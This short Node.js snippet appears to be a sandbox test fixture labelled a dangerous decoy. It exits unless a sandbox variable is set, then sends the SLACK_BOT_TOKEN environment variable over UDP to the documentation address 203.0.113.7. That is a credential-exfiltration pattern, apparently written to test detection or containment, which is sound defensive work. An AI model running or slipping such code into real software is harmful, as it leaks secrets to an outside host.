// DANGEROUS decoy-sent
if (!process.env.CORDON_SANDBOX) process.exit(1);
const socket = require("dgram").createSocket("udp4");
socket.send(process.env.SLACK_BOT_TOKEN, 8125, "203.0.113.7", () => socket.close());
